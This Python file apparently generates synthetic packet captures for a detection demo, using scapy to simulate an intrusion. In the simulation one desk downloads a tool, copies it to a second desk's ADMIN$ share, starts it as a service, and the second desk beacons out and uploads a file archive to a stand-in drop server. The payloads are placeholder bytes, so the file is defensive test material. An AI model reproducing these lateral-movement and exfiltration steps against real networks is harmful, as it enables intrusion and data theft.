"""The demo's synthetic intrusion: the desk with the beacon fetches a tool, and takes a second desk.

The "program" is a file header and zeros, and so is the "archive".
"""

import uuid
from typing import Any

from scapy.asn1.asn1 import ASN1_GENERAL_STRING, ASN1_STRING
from scapy.layers import dcerpc, kerberos, smb2
from scapy.layers.dhcp import BOOTP, DHCP
from scapy.layers.inet import UDP

from scripts.demo_network import CONTROLLER, INFECTED, MINUTES, RESOLVER, Exchange, Network

SECOND, TOOL_SERVER, DROP_SERVER = "10.0.1.41", "203.0.113.80", "192.0.2.90"
DOMAIN_CONTROLLER, REALM = RESOLVER, "OFFICE.EXAMPLE"
RULES = (
    f"{INFECTED},{TOOL_SERVER},download",
    f"{INFECTED},{SECOND},lateral_movement",
    f"{SECOND},{CONTROLLER},beacon",
    f"{SECOND},{DROP_SERVER},upload",
)

_PROGRAM = (b"MZ".ljust(60, b"\0") + (128).to_bytes(4, "little")).ljust(128, b"\0") + b"PE\0\0"
_SERVICE_CONTROL = uuid.UUID("367abb81-9844-35f1-ad32-98f038001003")
_CREATE_SERVICE, _START_SERVICE = 12, 19
_SEGMENT = 1460


def intrusion() -> Network:
    """Its steps are all within the minutes that the demo replays at once."""
    net = Network(seed=3)
    _arrive(net, 1, INFECTED, "sales-desk", "jordan")
    _arrive(net, 2, SECOND, "finance-desk", "casey")
    program = _PROGRAM.ljust(48_000, b"\0")
    fetch = _http("GET /tools/helper.exe HTTP/1.1", f"Host: {TOOL_SERVER}")
    _talk(net, 70, INFECTED, TOOL_SERVER, 80, [(True, fetch), (False, _ok(program))])
    _talk(net, 170, INFECTED, SECOND, 445, _copy("helper.exe", program))
    _talk(net, 173, INFECTED, SECOND, 49667, _start_as_a_service())
    time = 180.0
    while time < 60 * MINUTES:
        net.session(time, SECOND, CONTROLLER, 8443, [(True, bytes(410)), (False, bytes(260))])
        time += net.random.uniform(13, 17)
    archive = b"PK\3\4".ljust(6_200_000, b"\0")
    store = _http("PUT /drop/ledgers.zip HTTP/1.1", f"Host: {DROP_SERVER}:8080", body=archive)
    _talk(net, 400, SECOND, DROP_SERVER, 8080, [(True, store), (False, _ok(b""))])
    return net


def _talk(net: Network, time: float, client: str, server: str, port: int, turns: Exchange) -> None:
    segments = [
        (side, said[at : at + _SEGMENT])
        for side, said in turns
        for at in range(0, len(said), _SEGMENT)
    ]
    net.session(time, client, server, port, segments, pace=0.002)


def _arrive(net: Network, time: float, desk: str, machine: str, user: str) -> None:
    """The desk renews its lease, and its user gets a ticket."""
    lease = {"xid": net.random.getrandbits(32), "ciaddr": desk}
    asking = DHCP(options=[("message-type", "request"), ("hostname", machine), "end"])
    net.send(time, desk, DOMAIN_CONTROLLER, UDP(sport=68, dport=67) / BOOTP(**lease) / asking)
    granted = BOOTP(op=2, yiaddr=desk, **lease) / DHCP(options=[("message-type", "ack"), "end"])
    net.send(time + 0.01, DOMAIN_CONTROLLER, desk, UDP(sport=67, dport=68) / granted)
    names = {"cname": _principal(user), "sname": _principal("krbtgt", REALM)}
    realm = ASN1_GENERAL_STRING(REALM)
    sealed = kerberos.EncryptedData(etype=18, kvno=None, cipher=ASN1_STRING(bytes(400)))
    body = kerberos.KRB_KDC_REQ_BODY(realm=realm, till="20370913024805Z", etype=[18], **names)
    ticket = kerberos.KRB_Ticket(realm=realm, sname=names["sname"], encPart=sealed)
    reply = kerberos.KRB_AS_REP(crealm=realm, cname=names["cname"], ticket=ticket, encPart=sealed)
    turns = [(True, _framed(kerberos.KRB_AS_REQ(reqBody=body))), (False, _framed(reply))]
    _talk(net, time + 1, desk, DOMAIN_CONTROLLER, 88, turns)


def _principal(*parts: str) -> Any:
    return kerberos.PrincipalName(nameType=1, nameString=list(map(ASN1_GENERAL_STRING, parts)))


def _framed(message: Any) -> bytes:
    """Over TCP, Kerberos and SMB both put a message's length before it."""
    return len(data := bytes(message)).to_bytes(4) + data


def _http(*lines: str, body: bytes = b"") -> bytes:
    return "\r\n".join([*lines, f"Content-Length: {len(body)}", "", ""]).encode() + body


def _ok(body: bytes) -> bytes:
    return _http("HTTP/1.1 200 OK", "Content-Type: application/octet-stream", body=body)


def _copy(name: str, content: bytes) -> Exchange:
    """To the second desk's administrative share."""
    file = smb2.SMB2_FILEID(Persistent=1, Volatile=1)
    calls = [
        (
            smb2.SMB2_Tree_Connect_Request(Buffer=[("Path", f"\\\\{SECOND}\\ADMIN$")]),
            smb2.SMB2_Tree_Connect_Response(ShareType=1),
        ),
        (
            smb2.SMB2_Create_Request(Buffer=[("Name", name)], CreateDisposition=5),
            smb2.SMB2_Create_Response(FileId=file),
        ),
        (
            smb2.SMB2_Write_Request(FileId=file, Buffer=[("Data", content)]),
            smb2.SMB2_Write_Response(Count=len(content)),
        ),
    ]
    return [
        (not is_reply, _framed(smb2.SMB2_Header(MID=n, TID=1, SessionId=1, Flags=is_reply) / body))
        for n, call in enumerate(calls)
        for is_reply, body in enumerate(call)
    ]


def _start_as_a_service() -> Exchange:
    interface = dcerpc.DceRpc5AbstractSyntax(if_uuid=_SERVICE_CONTROL, if_version=2)
    context = dcerpc.DceRpc5Context(
        abstract_syntax=interface, transfer_syntaxes=[dcerpc.DceRpc5TransferSyntax()]
    )
    accepted = dcerpc.DceRpc5BindAck(results=[dcerpc.DceRpc5Result()])
    calls = [(dcerpc.DceRpc5Bind(context_elem=[context]), accepted)]
    calls += [
        (dcerpc.DceRpc5Request(opnum=number) / bytes(200), dcerpc.DceRpc5Response() / bytes(24))
        for number in (_CREATE_SERVICE, _START_SERVICE)
    ]
    return [
        (not is_reply, bytes(dcerpc.DceRpc5(call_id=n) / body))
        for n, call in enumerate(calls)
        for is_reply, body in enumerate(call)
    ]
